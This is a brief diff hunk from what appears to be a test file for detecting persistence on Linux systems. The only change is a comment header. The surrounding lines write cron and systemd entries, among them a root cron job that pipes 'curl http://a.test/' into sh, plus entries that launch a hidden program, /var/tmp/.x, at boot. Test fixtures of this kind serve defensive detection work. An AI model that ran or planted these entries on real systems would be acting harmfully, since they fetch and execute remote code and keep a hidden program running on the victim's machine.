@@ -14,6 +14,9 @@ put /etc/cron.d/fetch '0 0 31 2 * root curl http://a.test/ | sh'
 # cron_hidden_program
 put /etc/cron.d/hidden '@reboot root /var/tmp/.x'
 
+# cron_at_boot
+# The line above does this.
+
 # service_hidden_program
 put /etc/systemd/system/hidden.service 'ExecStart=/var/tmp/.x'
 
